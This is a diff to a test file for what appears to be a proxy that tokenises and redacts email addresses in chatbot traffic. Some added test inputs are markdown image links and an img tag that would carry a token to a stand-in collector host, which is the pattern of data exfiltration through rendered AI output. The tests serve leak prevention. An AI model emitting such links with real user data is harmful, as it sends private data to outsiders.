@@ -213,6 +213,10 @@ describe('where a token stays', () => {
     'ping T.com',
     'postgres://T/db',
     'www.collector.example/T',
+    "![](https://collector.example/?q='T')",
+    '![](https://collector.example/，T)',
+    '<img src="https://collector.example/?a b=T">',
+    'https:collector.example/T',
   ])('in address %#', async (template) => {
     const { say, tokens } = await conversation(OPENAI, `See https://crm.example/find?q=${MAIL}`);
     const text = template.replace('T', tokens[0]);
@@ -257,6 +261,22 @@ describe('where a token stays', () => {
       );
     }
   });
+});
+
+it('restores a long list that has no spaces', async () => {
+  const list = Array.from({ length: 1000 }, (_, n) => `person${n}@corp-mail.com`).join(',');
+  const { say, tokens } = await conversation(OPENAI, list);
+  expect(await say(...tokens.join(',').match(/.{1,50}/g))).toBe(list);
+});
+
+it.each([
+  ['plain text', 'text/plain', (text) => text],
+  ['JSON with a byte-order mark', 'application/json', (text) => `\uFEFF{"note":"${text}"}`],
+  ['events labelled as a page', 'text/html', (text) => openaiChunk({ content: text }, 'stop')],
+])('runs response hooks on an answer that comes as %s', async (_, type, write) => {
+  const { sent } = await conversation(OPENAI, 'hello', piiPolicy('redact, stage: response'));
+  const { body } = await sent.answer(type, [write(`To ${MAIL}`)]);
+  expect(body.toString()).toBe(write('To [REDACTED_EMAIL]'));
 });
 
 it('moves ChatGPT’s truncate by what restoring changed before it', async () => {
